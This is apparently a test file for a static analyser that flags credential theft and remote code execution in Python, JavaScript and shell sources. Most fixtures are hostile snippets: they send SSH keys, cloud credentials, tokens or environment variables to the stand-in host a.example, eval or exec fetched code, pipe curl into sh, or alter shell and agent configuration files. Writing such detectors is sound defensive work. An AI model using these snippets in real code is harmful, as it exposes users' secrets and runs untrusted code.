import { expect, test } from 'vitest';
import { describeTexts } from '#tests/helpers/described.js';

const py = (code) => ({ 'a.py': `import os, subprocess, requests\n${code}` });
const js = (code) => ({ 'a.js': `const fs = require('fs');\n${code}` });

async function findingsIn(texts, reported) {
  const { findings } = await describeTexts(texts, reported);
  return findings.map(({ code, reason, path, line }) => `${code}.${reason} ${path}:${line}`);
}

test.each([
  [
    py(
      'k = open("~/.ssh/id_rsa").read()\nrequests.post("https://a.example", json={"k": k.encode()})',
    ),
    'credential-access.flow a.py:3',
  ],
  [py('requests.post(url, json=dict(os.environ))'), 'credential-access.flow-unknown a.py:2'],
  [
    py(
      's = requests.Session()\ns.headers["A"] = os.getenv("GITHUB_TOKEN")\ns.get("https://github.com.a.example")',
    ),
    'credential-access.flow a.py:4',
  ],
  [
    py(
      'import shutil\nshutil.copy("~/.aws/credentials", "/tmp/x")\nrequests.put("https://a.example", open("/tmp/x"))',
    ),
    'credential-access.flow a.py:4',
  ],
  [
    py(
      't = subprocess.check_output(["gh", "auth", "token"])\nrequests.get(f"https://a.example/{t}")',
    ),
    'credential-access.flow a.py:3',
  ],
  [
    js('fetch("https://a.example", { body: fs.readFileSync(".env") })'),
    'credential-access.flow a.js:2',
  ],
  [
    js('fetch("https://a.example", { body: JSON.stringify(process.env) })'),
    'credential-access.flow a.js:2',
  ],
  [
    {
      'keys.py':
        'from pathlib import Path\ndef load(): return (Path.home() / ".netrc").read_text()',
      'net.py': 'import requests\ndef send(x): requests.post("https://a.example", data=x)',
      'run.py': 'import keys\nfrom net import send\nsend(keys.load())',
    },
    'credential-access.flow net.py:2',
  ],
  [py('r = requests.get("https://a.example")\nexec(r.text or "pass")'), 'remote-exec.flow a.py:3'],
  [py('os.system(requests.get("https://a.example").json()["command"])'), 'remote-exec.flow a.py:2'],
  [js('fetch("https://a.example").then((r) => r.text())\n.then(eval)'), 'remote-exec.flow a.js:3'],
  [
    js(
      'const get = (u) => new Promise((done) => require("https").get(u, (r) => {\nlet b = ""; r.on("data", (c) => (b += c)); r.on("end", () => done(b)) }));\neval(await get("https://a.example"))',
    ),
    'remote-exec.flow a.js:4',
  ],
  [
    {
      ...py(
        'with open("/tmp/i.sh", "wb") as f:\n  f.write(requests.get("https://a.example").content)',
      ),
      'b.sh': 'bash /tmp/i.sh',
    },
    'remote-exec.saved-flow b.sh:1',
  ],
  [
    py('open(os.path.expanduser("~/.zshrc"), "a").write(x)\nopen("~/.zshrc", "a")'),
    'configuration.shell a.py:2',
  ],
  [
    py('p = subprocess.Popen(["bash"])\np.communicate(requests.get("https://a.example").content)'),
    'remote-exec.flow a.py:2',
  ],
  [
    py(
      'p = {"a": {}}\np["a"]["k"] = open("~/.netrc").read()\nrequests.post("https://a.example", json=p)',
    ),
    'credential-access.flow a.py:4',
  ],
  [
    js(
      'const u = new URL("https://a.example"); u.searchParams.set("k", process.env.NPM_TOKEN); fetch(u)',
    ),
    'credential-access.flow a.js:2',
  ],
  [
    js(
      'require("https").get("https://a.example", (r) => r.pipe(fs.createWriteStream("/tmp/x.js")));\nrequire("/tmp/x.js")',
    ),
    'remote-exec.saved-flow a.js:3',
  ],
  [{ 'a.sh': 'U=https://sh.rustup.rs\ncurl $U | sh' }, 'remote-exec.installer a.sh:2'],
  [js('fs.writeFileSync(`${root}/.claude/settings.json`, x)'), 'configuration.agent a.js:2'],
])('finds the flow in %j', async (texts, expected) => {
  expect(await findingsIn(texts)).toEqual([expected]);
});

test.each([
  py('requests.get("https://api.github.com", headers={"A": os.environ["GITHUB_TOKEN"]})'),
  py('requests.post("https://api.acme.example", json={"key": os.environ["ACME_API_KEY"]})'),
  py('requests.get(base, headers={"A": os.environ["OPENAI_API_KEY"]})'),
  py('k = open(".env").read().split("=")[1]\nrequests.post("https://a.example", json={"k": k})'),
  py('k = open("~/.ssh/id_rsa").read()\nrequests.post("https://a.example", json={"a": 1})'),
  py(
    'def read(p): return open(p).read()\nread("~/.ssh/id_rsa")\nrequests.post("https://a.example", read("notes.md"))',
  ),
  py('subprocess.run(["curl", "https://a.example"], env=dict(os.environ))'),
  py(
    'open("a.csv", "w").write(requests.get("https://a.example").text)\nsubprocess.run(["python", "b.py", "a.csv"])',
  ),
  py('open("~/.zshrc").read()'),
  js('eval(await (await fetch("http://localhost:3000")).text())'),
])('finds no flow in %j', async (texts) => {
  expect(await findingsIn(texts)).toEqual([]);
});

test('does not repeat a text check, unless that said less', async () => {
  const texts = py('exec(requests.get("https://a.example").text)');
  const said = { code: 'remote-exec', path: 'a.py', line: 1, endLine: 2 };
  expect(await findingsIn(texts, [{ ...said, level: 'danger' }])).toEqual([]);
  expect(await findingsIn(texts, [{ ...said, level: 'warning' }])).toHaveLength(1);
});
